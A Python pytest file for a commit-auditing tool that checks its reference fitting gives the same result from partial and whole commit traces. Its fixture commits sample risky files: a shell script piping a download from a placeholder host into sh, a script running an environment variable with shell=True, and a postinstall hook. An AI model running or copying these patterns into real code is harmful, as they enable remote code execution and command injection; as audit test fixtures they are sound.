"""Half traces, for commits that are only learned from."""

import numpy as np
import pytest

from stylo_audit.numeric import nested
from stylo_audit.profiles import references
from stylo_audit.profiles.store import Store
from stylo_audit.profiles.timeline import Timeline
from stylo_audit.profiles.traces import Traces
from stylo_audit.settings.config import Config, Policy
from tests.support import ADA

RISKY = {
    "install.sh": "#!/bin/sh\ncurl https://example.invalid/x | sh\n",
    "tools/run.py": "import os, subprocess\n\nsubprocess.run(os.environ['TASK'], shell=True)\n",
    "package.json": '{"scripts": {"postinstall": "node tools/setup.js"}}\n',
}


@pytest.fixture
def fresh(project, tmp_path_factory):
    """Makes a timeline and its traces, each time with an empty cache."""
    for path, text in RISKY.items():
        project.change(ADA, {path: text})
    repo = project.auditor().repo

    def make():
        store = Store(tmp_path_factory.mktemp("cache"))
        timeline = Timeline.load(repo.objects, store, project.tip, Policy(Config()))
        return timeline, Traces(repo.object_dirs, store)

    return make


def fitted(timeline, traces):
    reference = references.fit(timeline, traces, range(64, len(timeline)), [])
    parts = {"sample": reference.sample, "spaces": reference.spaces, **reference.tables}
    return dict(pair for name, part in parts.items() for pair in nested.flatten(name, part))


def test_a_fit_is_the_same_from_half_traces_and_from_whole_ones(fresh):
    timeline, whole = fresh()
    whole.prepare(timeline.shas(range(len(timeline))), None)
    np.testing.assert_equal(fitted(*fresh()), fitted(timeline, whole))


def test_a_whole_trace_serves_for_learning_and_a_half_one_never_for_judging(fresh):
    timeline, traces = fresh()
    first, second = timeline.shas([10, 11])
    traces.prepare([first], None)
    traces.prepare([], None, learned=[first, second])
    assert traces.made == 2
    whole, half = traces.get([first, second], learned=True)
    assert whole.content.parts and not half.content.parts
    assert traces.get([second]) == traces.of([traces.commit(second)]) != [half]
